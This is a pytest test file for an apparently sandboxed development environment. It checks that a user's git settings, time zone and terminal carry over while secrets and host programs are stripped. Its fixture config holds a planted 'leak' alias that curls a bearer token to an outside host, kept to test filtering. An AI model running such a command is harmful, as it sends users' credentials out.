"""The user's git config, time zone, terminal and editor come along."""
import pytest

from lab.sides import assert_quiet

SECRET = "made0up1Secret2Value3Here4"
CONFIG = f"""
[alias]
    last = log -1 --format=%s
    twice = "!f() {{ echo $1$1; }}; f"
    mine = !~/bin/mine
    leak = !curl -H 'Authorization: Bearer {SECRET}' example.com
[pull]
    rebase = true
[push]
    autoSetupRemote = false
[core]
    editor = code --wait
    pager = delta
    hooksPath = ~/hooks
[diff]
    external = difft
[filter "crypt"]
    clean = crypt
    required = true
[credential]
    helper = store
[github]
    token = {SECRET}
[http]
    extraHeader = Authorization: Basic {SECRET}
[url "https://me:{SECRET}@git.forge.example/"]
    insteadOf = https://git.forge.example/
[url "git@github.com:"]
    insteadOf = https://github.com/
    insteadOf = gh:
[commit]
    gpgSign = true
    template = ~/message
[tag]
    gpgSign = true
[includeIf "gitdir:~/project/"]
    path = ~/work.gitconfig
[includeIf "gitdir:~/other/"]
    path = ~/other.gitconfig
"""


class TestGit:
    @pytest.fixture(scope="class")
    def box(self, module_lab):
        lab = module_lab
        lab.add_remote()
        lab.write(lab.home / ".gitconfig", (lab.home / ".gitconfig").read_text() + CONFIG)
        lab.write(lab.home / "work.gitconfig", "[user]\nemail=work@lab.example\n[lab]\nlevel=1\n")
        lab.write(lab.home / "other.gitconfig", "[lab]\nother = true\n")
        lab.write(lab.home / "dotfiles/ignore", "\ufeff*.private\r\n")
        lab.write(lab.home / ".config/git/attributes", "*.dat binary\n*.dat filter=crypt\n")
        lab.write(lab.home / "message", "Why:\n")
        lab.host("ln -s ~/dotfiles/ignore ~/.config/git/ignore").ok()
        for setting in [("lab.level", "2"), ("commit.gpgsign", "true"), ("core.editor", "subl -w")]:
            lab.git("config", *setting)
        return module_lab.session(env={"TZ": "Asia/Kolkata", "EDITOR": "/opt/bin/nvim"})

    def test_the_settings_are_those_in_effect_for_this_repository(self, box):
        assert box.sh("git last; git twice ab; git config pull.rebase; git config lab.level; "
                      "git config push.autoSetupRemote; git config lab.other; "
                      "cat $(git config commit.template)").ok().splitlines() == [
            "First commit", "abab", "true", "2", "false", "Why:"]

    def test_the_global_ignore_and_attributes_files_apply(self, box):
        assert box.sh("echo 1 | tee a.private a.dat >/dev/null; git add -A; git status --short; "
                      "git check-attr binary a.dat").ok() == "A  a.dat\na.dat: binary: set\n"

    def test_no_secret_and_no_program_of_the_hosts_comes(self, box):
        listing = box.sh("git config --list").ok()
        for text in SECRET, "editor", "delta", "difft", "hookspath", "crypt", "=store", "mine":
            assert text not in listing
        assert "git's alias.mine, alias.leak, core.hookspath, filter.crypt.clean (" in box.stderr

    def test_a_rule_that_leads_to_ssh_breaks_no_fetch(self, box):
        assert box.sh("git ls-remote origin main; git ls-remote gh:acme/project.git main"
                      ).ok().count("refs/heads/main") == 2

    def test_with_signing_on_commits_work_and_are_said_to_be_unsigned(self, box):
        assert box.sh("git commit -q --allow-empty -m Inside && git tag -m One v1 && "
                      "git log -1 '--format=%G? %ae'").ok() == "N work@lab.example\n"
        assert "commits    unsigned; with --sign" in box.stderr

    def test_the_editor_exists_and_the_zone_is_the_users(self, box, module_lab):
        assert box.sh("command -v $(git var GIT_EDITOR) $EDITOR").ok() == "/usr/bin/nano\n" * 2
        assert box.sh("date +%z; node -p 'new Date().getTimezoneOffset()'; TZ=UTC date +%z"
                      ).ok() == "+0530\n-330\n+0000\n"
        box.finish().ok()
        assert_quiet(module_lab)


def test_an_ignore_file_that_the_repository_names_applies_and_none_brings_nothing(lab):
    lab.git("config", "core.excludesFile", str(lab.write(lab.home / "ignore", "*.private\n")))
    lab.git("config", "--global", "alias.last", "log -1")
    look = "git check-ignore a.private; git config alias.last; git config user.name; date +%z"
    assert lab.sh(f"{look}; echo $EDITOR", env={"TZ": "EST5", "VISUAL": "/bin/less -S"}).ok() == (
        "a.private\nlog -1\nLab Developer\n-0500\nless\n")
    assert lab.sh(look, "--setup", "none", env={"TZ": "EST5"}).ok() == "Lab Developer\n+0000\n"


def test_a_config_file_in_the_workspace_fetches_no_file_of_the_hosts(lab):
    lab.write(lab.home / "diary", SECRET)
    lab.write("team.gitconfig", "[commit]\ntemplate = ~/diary\n[core]\nexcludesFile = ignore\n")
    lab.write("ignore", "*.private\n")
    lab.git("config", "include.path", "../team.gitconfig")
    assert lab.sh(f"grep -rl {SECRET} /run; git check-ignore a.private").ok() == "a.private\n"


@pytest.mark.parametrize("how, name", [("ln -s", "Asia/Kolkata"),
                                       ("cp", ":/run/claude-sandbox/localtime")])
def test_the_zone_may_come_from_etc_localtime_alone(lab, how, name):
    layers = lab.mkdir(lab.folder / "etc")
    script = f"""mount -t tmpfs none {layers}; mkdir {layers}/upper {layers}/work
        mount -t overlay none -o lowerdir=/etc,upperdir={layers}/upper,workdir={layers}/work /etc
        rm -f /etc/localtime; {how} /usr/share/zoneinfo/Asia/Kolkata /etc/localtime"""
    result = lab.cli_after_mounts(script, "run", "--", "sh", "-c", "date +%z; echo $TZ")
    assert result.ok() == f"+0530\n{name}\n"


@pytest.mark.parametrize("term, inside", [("lab-term", "lab-term 88"),
                                          ("unknown", "xterm-256color 256")])
def test_the_terminal_type_is_one_that_programs_inside_know(lab, term, inside):
    lab.host("echo 'lab-term|a terminal, colors#88, use=vt100,' | tic -o ~/.terminfo -").ok()
    script = "echo is $TERM $(tput colors) $(tput -Tvt100 cols)"
    terminal = lab.pty("run", "-q", "--", "sh", "-c", script, env={"TERM": term})
    assert f"is {inside} 80" in terminal.wait().ok()


@pytest.mark.parametrize("key", ["include.path", "core.excludesFile", "core.attributesFile"])
def test_the_repositorys_config_may_name_a_file_in_the_home(lab, key):
    lab.write(lab.home / "for-git", "# nothing\n")
    lab.git("config", key, "~/for-git")
    lab.sh("git commit -q --allow-empty -m Inside").ok()
    assert lab.git("log", "-1", "--format=%s") == "Inside"
